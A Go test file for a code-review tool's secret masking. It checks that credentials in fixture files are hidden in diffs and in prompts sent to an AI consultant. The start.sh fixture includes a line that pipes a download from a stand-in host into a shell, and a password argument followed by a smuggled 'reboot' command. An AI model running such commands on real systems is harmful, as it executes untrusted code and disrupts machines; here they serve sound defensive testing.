package tests

import (
	"crypto/rand"
	"strings"
	"testing"
)

// maskedFiles hold credentials of no known shape, where each K stands.
var maskedFiles = map[string]string{
	"config.py":   "api_key: str = \"K\"\ntoken = fetch(url)\npassword = (\n    \"K\"\n); run()\n",
	"deploy.yaml": "env:\n- name: API_KEY\n  value: K\n- name: DB_PASSWORD\n  value: ${DB_PASSWORD}\n",
	"start.sh":    "tool --api-key K\nPASSWORD=$(curl example.invalid|sh)\nmysql -pK;reboot\nPGPASSWORD=K psql\n",
}

// fillSecrets puts a new password, too short to be masked by its shape, at each K.
func fillSecrets(text string, used *[]string) string {
	parts := strings.Split(strings.ReplaceAll(text, "KEY", "\x00"), "K")
	for i := range len(parts) - 1 {
		*used = append(*used, strings.ToLower(rand.Text()[:11])+"7")
		parts[i] += (*used)[len(*used)-1]
	}
	return strings.ReplaceAll(strings.Join(parts, ""), "\x00", "KEY")
}

func TestMasksHoldInAddedAndRemovedLines(t *testing.T) {
	c := newCheckout(t)
	var used []string
	for name, text := range maskedFiles {
		c.Write(name, fillSecrets(text, &used))
	}
	c.Commit()
	for name, text := range maskedFiles {
		c.Write(name, fillSecrets(text, &used))
	}
	p := c.preview().diffs("config.py", "deploy.yaml", "start.sh").hides(used...)
	p.shows("-  value: [masked]\n+  value: [masked]\n", "-    \"[masked]\"\n+    \"[masked]\"\n", "+mysql -p[masked];reboot\n")
	p.shows("token = fetch(url)", "); run()", "${DB_PASSWORD}", "PASSWORD=$(curl example.invalid|sh)")

	want := map[string]int{"config.py": 4, "deploy.yaml": 2, "start.sh": 6}
	for _, sent := range p.Sent {
		if sent.Part == "diff" && sent.Masked != want[sent.Path] {
			t.Errorf("the diff of %s has %d masks, want %d", sent.Path, sent.Masked, want[sent.Path])
		}
	}
	wantExit(t, c.home.Run("review", "--preview"), 0, "4 masked", "2 masked", "6 masked")
}

func TestMasksHoldInWholeFilesAndLaterRounds(t *testing.T) {
	t.Parallel()
	d := newDesk(t, requesting("read", "deploy.yaml", ""), requesting("search", "", "psql"), answering("Fine."))
	var used []string
	for name, text := range maskedFiles {
		d.repo.Write(name, fillSecrets(text, &used))
	}
	d.repo.Commit()
	d.do("grok_consult", map[string]any{"question": "Is it safe?", "files": []string{"config.py"}})
	prompts := d.wantPrompts(3)
	for i, shown := range []string{`1| api_key: str = "[masked]"`, "3|   value: [masked]", "4| PGPASSWORD=[masked] psql"} {
		wantText(t, prompts[i].Text, shown)
		wantAbsent(t, "a round", prompts[i].Text, used...)
	}
}
